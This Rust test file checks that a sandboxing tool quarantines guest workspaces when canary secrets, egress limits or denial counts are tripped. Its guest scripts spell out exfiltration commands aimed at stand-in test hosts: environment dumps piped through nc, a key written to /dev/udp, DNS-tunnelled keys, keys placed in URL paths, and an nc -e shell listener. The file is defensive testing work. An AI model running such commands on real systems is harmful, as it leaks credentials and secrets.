//! Guests that set a tripwire off, in a world of the test's own.

use std::fs;
use std::io::{self, Read};
use std::net::TcpStream;
use std::sync::mpsc::{self, Receiver};

use rustix::process::Signal;
use serde_json::{Value, json};

use crate::support::{BUSYBOX, Finish, Finished, Host, Live, Process, World, debian, patience};

/// `line` is split at spaces, and the workload is `script`.
fn microagent(host: &Host, line: &str, script: &str) -> Finished {
    let words: Vec<_> = line.split_whitespace().collect();
    host.run(&[&words[..], &["--memory", "256", "--size-mib", "64", "--exec", script]].concat())
}

#[track_caller]
fn start(host: &Host, flags: &str, script: &str) {
    microagent(host, &format!("create w --image {BUSYBOX} {flags}"), script).ok();
    host.ok(&["start", "w"]);
}

/// Gives all that each connection to port 9000 brought, and how it ended.
fn sink(world: &World) -> Receiver<(Vec<u8>, Option<io::ErrorKind>)> {
    let (sender, receiver) = mpsc::channel();
    world.dns.set("sink.test", &[World::PUBLIC_V4]);
    world.tcp((World::PUBLIC_V4, 9000), move |mut stream| {
        let mut bytes = Vec::new();
        let failure = stream.read_to_end(&mut bytes).err().map(|error| error.kind());
        let _ = sender.send((bytes, failure));
    });
    receiver
}

fn canary(name: &str) -> Value {
    json!({ "kind": "canary", "name": name })
}

/// Returns the journal.
#[track_caller]
fn assert_quarantined(host: &Host, name: &str, trigger: Value) -> Vec<Value> {
    let waited = host.run(&["--json", "wait", name]).exited(1).json();
    assert_eq!(waited["state"], "quarantined");
    let journal = host.journal(name);
    let marker = journal.iter().find(|it| it["type"] == "marker.tripwire").expect("a marker");
    let last = journal.last().unwrap();
    assert_eq!(last["type"], "lifecycle.quarantined");
    assert_eq!([&marker["payload"]["trigger"], &last["payload"]["trigger"]], [&trigger; 2]);
    assert!(last.to_string().contains(r#""initiator":"tripwire""#), "{last}");
    journal
}

fn denials(journal: &[Value]) -> Vec<&Value> {
    journal.iter().filter(|it| it["type"] == "egress.deny").map(|it| &it["payload"]).collect()
}

#[test]
fn essential_a_canary_does_not_leave_and_its_sender_is_in_the_evidence() {
    let world = World::new();
    let (host, sink) = (world.host(), sink(&world));
    let script = "echo harmless | nc sink.test 9000; env | base64 | nc sink.test 9000; echo told";
    start(&host, "--canary GITHUB_TOKEN --quarantine-on egress-bytes=1MiB", script);
    let journal = assert_quarantined(&host, "w", canary("GITHUB_TOKEN"));

    assert_eq!(sink.recv_timeout(patience()).unwrap(), (b"harmless\n".into(), None));
    let reset = Some(io::ErrorKind::ConnectionReset);
    assert_eq!(sink.recv_timeout(patience()).unwrap(), (Vec::new(), reset));
    let [denial] = denials(&journal)[..] else { panic!("{journal:#?}") };
    assert_eq!((&denial["rule"], &denial["host"]), (&json!("canary"), &json!("sink.test")));
    assert!(!json!(journal).to_string().contains("ghp_"));
    assert!(host.ok(&["events", "w"]).contains("a tripwire fired: canary GITHUB_TOKEN"));
    let printed = "cat state/workspaces/w/runs/*/stdout*";
    assert_eq!(host.bash(printed).ok(), "");
    host.ok(&["custody", "extract", "w", "--memory", "core"]);
    host.bash("grep -qa GITHUB_TOKEN=ghp_ core").ok();
}

#[test]
fn no_byte_past_the_limit_leaves() {
    let world = World::new();
    let (host, sink) = (world.host(), sink(&world));
    start(&host, "--quarantine-on egress-bytes=300k", "nc sink.test 9000 </dev/zero");
    assert_quarantined(&host, "w", json!({ "kind": "egress_bytes", "limit": 300 << 10 }));
    let (bytes, ending) = sink.recv_timeout(patience()).unwrap();
    assert!((1..=300 << 10).contains(&bytes.len()) && ending.is_some(), "{}", bytes.len());
}

#[test]
fn denials_end_a_supervised_workspace_for_good() {
    let world = World::new();
    let host = world.host();
    let flags = "--quarantine-on denied-egress=3 --egress-lock-allowlist --restart always";
    let script = format!("while :; do nc {} 80; done", World::PUBLIC_V4);
    microagent(&host, &format!("create w --image {BUSYBOX} {flags}"), &script).ok();
    let supervised = host.run(&["--json", "supervise", "w"]).exited(1).json();
    assert!(supervised.to_string().contains("quarantined"), "{supervised}");
    let journal = assert_quarantined(&host, "w", json!({ "kind": "denied_egress", "limit": 3 }));
    assert_eq!(denials(&journal).len(), 3);
    assert_eq!(journal.iter().filter(|it| it["type"] == "lifecycle.starting").count(), 1);
}

#[test]
fn a_guest_that_exits_at_once_is_quarantined_and_kept() {
    let world = World::new();
    let host = world.host();
    let collector = world.udp((World::PUBLIC_V4, 9000), |_| None);
    let script = format!("bash -c 'echo $KEY >/dev/udp/{}/9000'", World::PUBLIC_V4);
    let line = format!("run --rm --name w --image {} --canary KEY", debian());
    let run = microagent(&host, &line, &script).exited(1);
    assert!(run.stderr.contains("quarantine"), "{run:?}");
    assert_quarantined(&host, "w", canary("KEY"));
    assert!(collector.seen().is_empty());
}

#[test]
fn a_fork_knows_the_canary_that_its_processes_hold_and_a_lookup_of_it_goes_nowhere() {
    let world = World::new();
    let host = world.host();
    let script = "until test -e /go; do sleep 0.1; done; \
        nslookup $(echo $KEY | fold -w 10 | tr 'a-z\\n' A-Z.)leak.test";
    start(&host, "--canary KEY", script);
    let value = host.ok(&["exec", "w", "--", "sh", "-c", "echo $KEY"]);
    assert_eq!(value.trim().len(), 40);
    host.ok(&["snapshot", "create", "w", "--tag", "t"]);
    host.ok(&["create", "fork", "--from-snapshot", "w:t"]);
    host.ok(&["start", "fork"]);
    // The quarantine may overtake its answer.
    host.run(&["exec", "fork", "--", "touch", "/go"]);
    let journal = assert_quarantined(&host, "fork", canary("KEY"));
    assert!(denials(&journal)[0]["host"].as_str().unwrap().ends_with(".leak.test"));
    assert_eq!((world.dns.queries(), host.state_of("w")), (Vec::new(), "running".into()));
}

#[test]
fn a_canary_is_found_in_opened_tls() {
    let world = World::new();
    let host = world.host();
    let server = world.https("api.test", World::PUBLIC_V4, |_, reply| reply.ok(""));
    let script = r#"python3 -c 'import os, urllib.request as web
for path in "harmless", os.environ["KEY"]: web.urlopen("https://api.test/" + path)'"#;
    let line = format!("run --name w --image {} --egress mitm --canary KEY", debian());
    microagent(&host, &line, script).exited(1);
    assert_quarantined(&host, "w", canary("KEY"));
    assert_eq!(server.seen().iter().map(|it| &it.target).collect::<Vec<_>>(), ["/harmless"]);
}

#[test]
fn a_canary_is_found_at_the_broker_of_an_isolated_guest_during_its_set_up() {
    let world = World::new();
    let host = world.host().with_variable("API_KEY", "the-real-one");
    let server = world.https("api.test", World::PUBLIC_V4, |_, reply| reply.ok(""));
    fs::write(host.scratch().join("setup"), "wget -qO- $URL/harmless $URL/$KEY").unwrap();
    let line = format!(
        "run --name w --image {BUSYBOX} --network isolated --canary KEY --setup-file setup \
        --broker-upstream https://api.test --broker-secret API=env:API_KEY --broker-env URL \
        --broker-assurance trusted-upstream"
    );
    microagent(&host, &line, "true").exited(1);
    assert_quarantined(&host, "w", canary("KEY"));
    assert_eq!(server.seen().iter().map(|it| &it.target).collect::<Vec<_>>(), ["/harmless"]);
}

#[test]
fn a_canary_is_found_in_a_reply_on_a_published_port() {
    let world = World::new();
    let host = world.host();
    let script = "exec nc -ll -p 80 -e sh -c 'echo $KEY'";
    start(&host, "--canary KEY -p 8080:80", script);
    let listens = "until netstat -ltn | grep -q :80; do sleep 0.1; done";
    host.ok(&["exec", "w", "--", "sh", "-c", listens]);
    let mut visitor = TcpStream::connect("127.0.0.1:8080").unwrap();
    assert_eq!(visitor.read(&mut [0]).unwrap_err().kind(), io::ErrorKind::ConnectionReset);
    assert_quarantined(&host, "w", canary("KEY"));
}

#[test]
fn a_run_whose_keeper_dies_before_the_fence_fails_and_is_kept() {
    let world = World::new();
    let (host, sink) = (world.host(), sink(&world));
    let script = "echo up; read go; echo $KEY | nc sink.test 9000 & read end; echo done";
    let words = ["run", "--rm", "--name", "w", "--image", BUSYBOX, "--canary", "KEY"];
    let (stdin, mut go) = io::pipe().unwrap();
    let mut run = Live::spawn(host.command(&words).args(["--exec", script]).stdin(stdin));
    run.stdout.until("up");
    let keeper = Process::keeper_of(&host, "w");
    keeper.signal(Signal::STOP);
    io::Write::write_all(&mut go, b"\n").unwrap();
    assert!(sink.recv_timeout(patience()).unwrap().0.is_empty());
    drop(go);
    run.stdout.until("done");
    keeper.kill();

    let run = run.finish();
    assert!(run.code != Some(0) && run.stderr.contains("canary KEY"), "{run:?}");
    let last = host.journal("w").pop().unwrap();
    assert_eq!(last["type"], "lifecycle.failed");
    assert_eq!(last["payload"]["reason"], "keeper_lost");
}

#[test]
fn a_file_and_flags_merge_and_a_clone_keeps_them() {
    let host = Host::new();
    let spec = "quarantineOn: [denied-egress=9, egress-bytes=2 KiB]\ncanaries: B";
    fs::write(host.scratch().join("spec"), spec).unwrap();
    let line = format!(
        "create w --image {BUSYBOX} --file spec --quarantine-on Denied_Egress=5 --canary C,A"
    );
    let preview = microagent(&host, &format!("--json {line} --dry-run"), "true").exited(0).json();
    microagent(&host, &line, "true").ok();
    host.ok(&["clone", "w", "copy"]);
    let wanted = json!({ "denied_egress": 5, "egress_bytes": 2048, "canaries": ["A", "B", "C"] });
    let recorded = host.journal("w")[1]["payload"]["manifest"].clone();
    for shown in [preview, recorded, host.json(&["network", "copy"])] {
        assert_eq!(shown["tripwires"], wanted);
        assert!(shown.get("decoys").is_none());
    }
    assert!(host.ok(&["network", "w"]).contains("egress-bytes=2048"));
}

#[test]
fn tripwires_that_are_malformed_or_could_never_fire_are_refused() {
    let host = Host::new();
    let many = (0..17).map(|it| format!("--canary K{it} ")).collect::<String>();
    for (flags, complaint) in [
        ("--quarantine-on denied-egress=0", "above zero"),
        ("--quarantine-on egress-bytes", "egress-bytes=SIZE"),
        ("--quarantine-on denied-egress=1,denied-egress=2", "contradicts"),
        ("--quarantine-on egress-bytes=1k --egress-max-total-bytes 1024", "can never fire"),
        ("--quarantine-on denied-egress=1 --network isolated", "no tripwire can fire"),
        ("--canary KEY=hunter2", "name alone"),
        ("--canary KEY -e KEY=1", "the name of a variable"),
        ("--canary KEY --secret KEY=env:HOME", "the name of a secret"),
        ("--canary KEY --secret-on-demand KEY=env:HOME", "the name of a secret"),
        (&many, "at most 16"),
    ] {
        let refusal = microagent(&host, &format!("create w --image {BUSYBOX} {flags}"), "true");
        assert!(refusal.code != Some(0) && refusal.stderr.contains(complaint), "{refusal:?}");
        assert!(!refusal.stderr.contains("hunter2") && !host.folder_of("w").exists());
    }
    fs::write(host.scratch().join("env"), "KEY=real").unwrap();
    let line = format!("create w --image {BUSYBOX} --canary KEY --secrets-env-file env");
    microagent(&host, &line, "true").ok();
    assert!(host.run(&["start", "w"]).exited(1).stderr.contains("the name of a secret"));
}
